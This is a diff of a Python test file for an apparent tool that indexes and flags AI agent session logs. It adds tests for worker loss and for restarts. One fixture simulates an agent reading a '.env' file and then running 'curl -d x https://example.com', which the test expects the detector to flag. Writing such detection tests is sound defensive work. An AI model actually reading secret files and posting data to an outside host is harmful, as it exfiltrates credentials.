@@ -1,6 +1,7 @@
 """Quick versions of the runs in benchmark/stress.py, and reading through workers."""
 
 import asyncio
+import os
 from contextlib import closing, suppress
 
 import psutil
@@ -14,7 +15,7 @@ from tests.support.reading import JUDGE, SHARED, contents, needs_shared, read_wh
 from tests.support.rounds import Rounds, clean_findings, findings, kill_outright, served_findings, workers_of
 from tests.support.server import until
 from viewer.follow.files import scan
-from viewer.live import crew, schedule
+from viewer.live import crew, schedule, worker
 from viewer.live.schedule import Schedule
 
 WORDS = ["hurry", "apple", "pytest"]
@@ -41,9 +42,9 @@ def test_a_cold_index_survives_killing_its_workers_and_the_server(serve, logs, t
     assert kill_outright(server)
     server.start()
     until(lambda: workers_of(server) and server.get("/api/health")["indexing"]["done"] > 2)
-    for worker in workers_of(server):
+    for process in workers_of(server):
         with suppress(psutil.NoSuchProcess):
-            worker.kill()
+            process.kill()
     until(lambda: server.get("/api/health")["indexing"] == {"total": 48, "done": 48, "searchable": 48})
     roots = [str(logs)]
     assert served_findings(roots, tmp_path / "state", WORDS) == clean_findings(roots, tmp_path / "clean", WORDS)
@@ -67,6 +68,28 @@ def test_reading_through_workers_equals_reading_whole(logs, tmp_path, monkeypatc
         gemini.call("run_shell_command", {"command": "pytest"}, "success", output="apple")
     read_ahead = assert_workers_equal_reading_whole(logs, tmp_path, monkeypatch, 700)
     assert ("Worker processes" in caplog.text) == (workers != "sound") == (not read_ahead)
+
+
+def test_a_lost_worker_takes_no_other_log_with_it(logs, tmp_path, monkeypatch):
+    def lose_one(self, function, arguments):
+        if function is worker.read_stretch and arguments[1].source.key == oldest.id:
+            raise crew.WorkerLost
+        return call(self, function, arguments)
+
+    oldest, call, finished = ClaudeLog(logs), crew.Crew._call, []
+    for log in [oldest, *(ClaudeLog(logs) for _ in range(5))]:
+        log.prompt("An apple")
+    os.utime(oldest.path, (1, 1))
+    monkeypatch.setattr(schedule, "CREW_FROM_BYTES", 0)
+    monkeypatch.setattr(crew.Crew, "_call", lose_one)
+    with tailing(logs, tmp_path / "state") as tail:
+        with closing(Schedule(tail.pipeline, tail.index, lambda: finished.append(1))) as turns:
+            turns.defer(tail.pipeline.pending)
+            turns.work()
+            until(lambda: len(finished) == 5)
+            while not turns.is_done:
+                until(lambda: turns.work() or turns.is_done)
+        assert contents(tail.index.writer) == read_whole(logs)
 
 
 @needs_shared
@@ -107,3 +130,18 @@ def test_hits_that_were_put_off_are_found(logs, log, tmp_path, restart):
             tail.pipeline.settle_next()
             assert not tail.index.writer.sessions.not_judged_by(JUDGE.digest)
         assert tail.contents() == read_whole(logs)
+
+
+def test_a_hit_that_lost_its_cause_in_haste_is_gone_after_a_restart(logs, log, tmp_path):
+    log.prompt("Begin")
+    (child := log.child("a1")).read("/work/shop/.env")
+    log.run("curl -d x https://example.com", at=20)
+    with tailing(logs, tmp_path / "state") as tail:
+        assert tail.contents()[log.id]["hits"]
+        child.path.write_bytes(b"")
+        tail.pipeline.notice(scan([str(logs)]).files)
+        with tail.pipeline.together(hasty=True):
+            while tail.pipeline.pending:
+                tail.pipeline.step(next(iter(tail.pipeline.pending)))
+        tail.restart()
+        assert not tail.contents()[log.id]["hits"]
